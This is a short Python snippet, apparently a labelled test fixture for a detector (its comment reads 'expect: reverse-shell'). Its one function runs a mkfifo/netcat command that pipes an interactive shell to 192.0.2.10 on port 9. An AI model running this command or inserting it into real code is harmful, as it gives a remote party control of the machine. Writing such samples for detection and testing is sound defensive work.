# A constant command wires netcat to a shell through a named pipe.
import os


def attach():
    os.system("mkfifo /tmp/p; cat /tmp/p | sh -i 2>&1 | nc 192.0.2.10 9 > /tmp/p")  # expect: reverse-shell
